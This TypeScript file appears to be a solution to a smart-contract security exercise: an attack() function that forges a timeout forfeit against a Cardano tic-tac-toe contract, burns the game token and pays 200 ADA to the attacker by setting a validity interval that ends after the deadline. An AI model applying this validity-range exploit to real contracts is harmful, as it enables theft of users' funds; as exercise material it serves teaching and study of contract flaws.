import { Constr, Data, paymentCredentialOf } from "@lucid-evolution/lucid";
import type { CardanoScene } from "../../packages/exercises/src/attacks/cardano.ts";

const BURN = Data.to(new Constr(1, []));

export async function attack(scene: CardanoScene): Promise<void> {
  const { lucid, attacker, scripts, tokens, now, send } = scene;
  const [token] = tokens;
  const game = await lucid.utxoByUnit(token);

  // End { ending: Timeout, result: Forfeited { winner, crosses, noughts } }
  const forfeited = new Constr(2, [paymentCredentialOf(attacker).hash, 0b000_011n, 0b011_000n]);
  const redeemer = Data.to(new Constr(2, [new Constr(2, []), forfeited]));
  // A payout's datum is the reference of the game's output.
  const tag = Data.to(new Constr(0, [game.txHash, BigInt(game.outputIndex)]));

  // The ledger checks only that now is within the interval, which may end after the deadline.
  const deadline = Number(Data.from<Constr<Data>>(game.datum ?? "").fields[4]);
  await send(
    lucid
      .newTx()
      .readFrom(scripts)
      .collectFrom([game], redeemer)
      .mintAssets({ [token]: -1n }, BURN)
      .pay.ToAddressWithData(attacker, { kind: "inline", value: tag }, { lovelace: 200_000_000n })
      .addSigner(attacker)
      .validFrom(now() * 1000)
      .validTo((deadline + 1) * 1000),
  );
}
